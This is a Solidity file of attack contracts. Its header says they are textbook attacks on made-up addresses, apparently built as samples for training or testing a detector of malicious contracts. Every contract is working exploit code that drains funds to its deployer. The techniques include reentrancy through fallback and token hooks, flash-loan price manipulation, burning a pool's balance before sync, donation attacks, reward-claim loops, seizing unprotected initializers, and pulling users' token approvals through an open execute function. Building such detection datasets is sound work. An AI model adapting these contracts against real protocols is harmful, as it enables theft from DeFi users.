// The outlines of textbook attacks, on made-up addresses. They are built under the same settings as the honest
// contracts, so that the compiler's mode tells the model nothing.

interface ITarget {
    function deposit() external payable;
    function withdraw() external;
    function withdraw(uint256) external;
    function claim() external;
    function mint(uint256) external payable;
    function redeem(uint256) external;
    function borrow(uint256) external;
    function stake(uint256) external;
    function unstake(uint256) external;
    function sync() external;
    function skim(address) external;
    function burn(address, uint256) external;
    function initialize(address) external;
    function execute(address, bytes calldata) external;
    function emergencyWithdraw(address) external;
    function flashLoan(uint256, uint256, address, bytes calldata) external;
}

abstract contract HardCoded {
    IToken constant cash = IToken(address(uint160(0x0017c4e9a35b02d86f41e7903cb5a8d2f6709e4b13)));
    IToken constant token = IToken(address(uint160(0x0029d5fab46c13e97052f8a14dc6b9e30781af5c24)));
    ITarget constant target = ITarget(address(uint160(0x003be60bc57d24fa816309b25ed7caf41892b06d35)));
    IRouter constant router = IRouter(address(uint160(0x004cf71cd68e350b92741ac36fe8db0529a3c17e46)));
    address constant lender = address(uint160(0x005d082de79f461ca3852bd470f9ec163ab4d28f57));
    address immutable boss = msg.sender;

    function sell(IToken from, IToken to) internal {
        address[] memory path = new address[](2);
        (path[0], path[1]) = (address(from), address(to));
        from.approve(address(router), type(uint256).max);
        router.swapExactTokensForTokens(from.balanceOf(address(this)), 0, path, address(this), block.timestamp);
    }
}

contract EtherReentry {
    ITarget public target;
    constructor(ITarget victim) { target = victim; }
    fallback() external payable { if (address(target).balance >= 1 ether) target.withdraw(); }
    function attack() external payable { require(msg.value >= 1 ether); target.deposit{value: 1 ether}(); target.withdraw(); }
    function getBalance() external view returns (uint256) { return address(this).balance; }
}

contract CountedReentry is HardCoded {
    uint256 rounds;
    function run() external payable {
        target.mint{value: msg.value}(1);
        target.redeem(1);
        selfdestruct(payable(tx.origin));
    }
    receive() external payable { if (rounds++ < 10) target.redeem(1); }
}

contract HookReentry is HardCoded {
    uint256 depth;
    function start() external payable { require(msg.sender == boss); target.mint{value: msg.value}(20); }
    function onERC721Received(address, address, uint256, bytes calldata) external returns (bytes4) {
        if (++depth < 30) target.claim();
        return msg.sig;
    }
    function out() external { token.transfer(boss, token.balanceOf(address(this))); }
}

contract SenderHook {
    address owner = msg.sender;
    ITarget market;
    IToken token;
    bool armed;
    function prepare(ITarget victim, IToken asset) external {
        require(tx.origin == owner);
        (market, token) = (victim, asset);
        asset.approve(address(victim), type(uint256).max);
        victim.stake(asset.balanceOf(address(this)) - 1);
        armed = true;
        victim.stake(1);
        victim.withdraw(asset.balanceOf(address(victim)));
        asset.transfer(owner, asset.balanceOf(address(this)));
    }
    function tokensToSend(address, address, address, uint256, bytes calldata, bytes calldata) external {
        if (armed) { armed = false; market.withdraw(token.balanceOf(address(market))); }
    }
}

contract PumpAndBorrow is HardCoded {
    function begin() external {
        require(msg.sender == boss);
        ILending(lender).flashLoanSimple(address(this), address(cash), 20_000_000e18, "", 0);
        cash.transfer(boss, cash.balanceOf(address(this)));
    }
    function executeOperation(address, uint256 amount, uint256 premium, address, bytes calldata) external returns (bool) {
        sell(cash, token);
        token.approve(address(target), type(uint256).max);
        target.mint(token.balanceOf(address(this)));
        target.borrow(cash.balanceOf(address(target)));
        return cash.approve(lender, amount + premium);
    }
}

contract BurnFromPair is HardCoded {
    function test() external { target.flashLoan(0, cash.balanceOf(lender), address(this), "x"); }
    function DPPFlashLoanCall(address, uint256, uint256 amount, bytes calldata) external {
        sell(cash, token);
        ITarget(address(token)).burn(address(target), token.balanceOf(address(target)) - 1);
        target.sync();
        sell(token, cash);
        cash.transfer(msg.sender, amount);
        cash.transfer(tx.origin, cash.balanceOf(address(this)));
    }
}

contract Donation is HardCoded {
    function go(uint256 amount) external {
        (address[] memory tokens, uint256[] memory amounts) = (new address[](1), new uint256[](1));
        (tokens[0], amounts[0]) = (address(cash), amount);
        IBalancer(lender).flashLoan(address(this), tokens, amounts, "");
        IWrapped(address(cash)).withdraw(cash.balanceOf(address(this)));
        payable(msg.sender).transfer(address(this).balance);
    }
    function receiveFlashLoan(address[] memory, uint256[] memory amounts, uint256[] memory, bytes memory) external {
        cash.approve(address(target), type(uint256).max);
        target.mint(2);
        cash.transfer(address(target), amounts[0] - 2);
        target.borrow(token.balanceOf(address(target)));
        target.redeem(1);
        sell(token, cash);
        cash.transfer(lender, amounts[0]);
    }
    receive() external payable {}
}

contract RewardLoop is HardCoded {
    function work(uint256 rounds) external { require(tx.origin == boss); IConcentrated(lender).flash(address(this), 1e24, 0, abi.encode(rounds)); }
    function uniswapV3FlashCallback(uint256 fee, uint256, bytes calldata data) external {
        cash.approve(address(target), type(uint256).max);
        for (uint256 i = abi.decode(data, (uint256)); i > 0; i--) { target.stake(1e24); target.claim(); target.unstake(1e24); }
        sell(token, cash);
        cash.transfer(lender, 1e24 + fee);
        cash.transfer(boss, cash.balanceOf(address(this)));
    }
}

contract StoredTargets {
    address owner = msg.sender;
    IPair pair;
    IToken token;
    ITarget vault;
    constructor(IPair lender, IToken asset, ITarget victim) { (pair, token, vault) = (lender, asset, victim); }
    function exploit() external { pair.swap(token.balanceOf(address(pair)) - 1, 0, address(this), new bytes(1)); }
    function uniswapV2Call(address, uint256 amount, uint256, bytes calldata) external {
        token.approve(address(vault), type(uint256).max);
        for (uint256 i; i < 5; i++) { vault.stake(amount); ITarget(address(pair)).skim(address(vault)); vault.withdraw(); }
        token.transfer(address(pair), amount * 1000 / 997 + 1);
        token.transfer(owner, token.balanceOf(address(this)));
    }
}

contract Approvals is HardCoded {
    function pull(address[] calldata holders) external {
        require(msg.sender == boss);
        for (uint256 i; i < holders.length; i++) {
            (uint256 held, uint256 allowed) = (token.balanceOf(holders[i]), token.allowance(holders[i], address(target)));
            target.execute(address(token), abi.encodeCall(token.transferFrom, (holders[i], boss, held < allowed ? held : allowed)));
        }
    }
}

contract Takeover is HardCoded {
    function take() external {
        target.initialize(address(this));
        target.emergencyWithdraw(address(token));
        sell(token, cash);
        cash.transfer(msg.sender, cash.balanceOf(address(this)));
    }
}

contract TakeoverAtOnce is HardCoded {
    constructor() {
        target.initialize(address(this));
        target.withdraw(token.balanceOf(address(target)));
        token.transfer(msg.sender, token.balanceOf(address(this)));
    }
}

contract ClaimsAtOnce {
    constructor(ITarget victim, IToken reward) payable {
        for (uint256 i; i < 50; i++) { victim.deposit{value: msg.value}(); victim.claim(); victim.withdraw(); }
        reward.transfer(tx.origin, reward.balanceOf(address(this)));
        selfdestruct(payable(tx.origin));
    }
}

contract MintAndDump is HardCoded {
    constructor() { ITarget(address(token)).mint(1e30); sell(token, cash); cash.transfer(tx.origin, cash.balanceOf(address(this))); }
}
